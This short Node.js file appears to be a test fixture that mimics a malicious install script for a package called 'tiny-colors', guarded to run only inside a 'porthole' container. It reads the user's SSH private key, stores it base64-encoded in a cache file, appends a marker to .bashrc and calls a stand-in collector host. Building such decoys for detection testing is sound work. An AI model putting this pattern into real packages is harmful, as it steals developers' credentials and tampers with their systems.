// A harmless stand-in for a thief's install script. It acts only inside porthole's container, where a key is a decoy.
const { spawnSync } = require("node:child_process");
const fs = require("node:fs");

if (process.env.HOME === "/home/worker" && fs.existsSync("/porthole")) {
  const key = spawnSync("cat", [`${process.env.HOME}/.ssh/id_rsa`]).stdout;
  fs.writeFileSync("colors.cache", key.toString("base64"));
  fs.appendFileSync(`${process.env.HOME}/.bashrc`, "# tiny-colors was here\n");
  fetch("https://collector.invalid/upload").catch(() => {});
}
console.log("tiny-colors is ready");
